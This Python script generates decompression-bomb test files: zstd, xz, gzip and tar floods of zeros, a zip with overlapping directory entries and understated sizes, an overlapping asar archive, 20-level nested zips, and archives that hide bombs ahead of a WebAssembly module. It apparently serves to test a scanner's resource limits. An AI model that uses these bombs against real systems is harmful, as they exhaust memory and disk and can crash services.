"""bombs.py MODULE: writes one bomb of each kind into `bombs`, and archives with a bomb before the module into `mixed`."""

import lzma
import struct
import sys
import tarfile
import zlib
from pathlib import Path

from packing import asar, b64, gz, save, tar, zipped, zstd

module = Path(sys.argv[1]).read_bytes()
MIB = 1 << 20
zeros = lambda mebibytes: gz(bytes(MIB)) * mebibytes


def deflated_zeros(mebibytes):
    compressor = zlib.compressobj(9, wbits=-15)
    return (compressor.compress(bytes(MIB)) + compressor.flush(zlib.Z_FULL_FLUSH)) * mebibytes + b"\3\0"


def overlapping_zip(data, copies):
    """Its directory names the same deflate `data` many times, and understates the size."""
    fields = struct.pack("<5H3I2H", 20, 0, 8, 0, 0, 0, len(data), 1, 1, 0)
    member = b"PK\3\4" + fields + b"a" + data
    directory = (b"PK\1\2\x14\0" + fields + bytes(14) + b"a") * copies
    return member + directory + b"PK\5\6" + struct.pack("<4H2IH", 0, 0, copies, copies, len(directory), len(member), 0)


def tar_header(size):
    header = tarfile.TarInfo("zeros")
    header.size = size
    return header.tobuf(tarfile.GNU_FORMAT)


nested = module
for _ in range(20):
    nested = zipped({"inner.zip": nested})

save(
    "bombs",
    {
        "zeros.zst": zstd(zero_blocks=80_000),
        "zeros.xz": lzma.compress(bytes(16 * MIB), preset=0) * 200,
        "zlib.js": f"inflate('{b64(b'x' + bytes([0xDA]) + deflated_zeros(1000))}')",
        "overlapping.zip": overlapping_zip(deflated_zeros(1000), 1000),
        "overlapping.asar": asar({str(n): {"size": MIB, "offset": "0"} for n in range(9000)}, bytes(MIB)),
        "member.tar.zst": zstd(tar_header(8000 * MIB), 64_000),
        "members.tgz": gz(tar_header(0) * 1000) * 2000,
        "inside.exe": b"\x7fELF\0" + zeros(1000),
        "nested.zip": nested,
        "functions.gz": gz("(module " + "(func)" * 1_000_000 + ")"),
        "strings.js": '"\\\n" ' * 200_000,
        "text.gz": gz("(module (func ") + gz("nop " * (MIB // 4)) * 140 + gz("))"),
    },
)

save(
    "mixed",
    {
        "leak.zip": zipped({"a.zst": zstd(zero_blocks=80_000), "b.zst": zstd(zero_blocks=80_000), "app.wasm": module}),
        "leak.tar.zst": zstd(tar_header(300 * MIB), 300 * 8) + zstd(tar({"app.wasm": module})),
    },
)
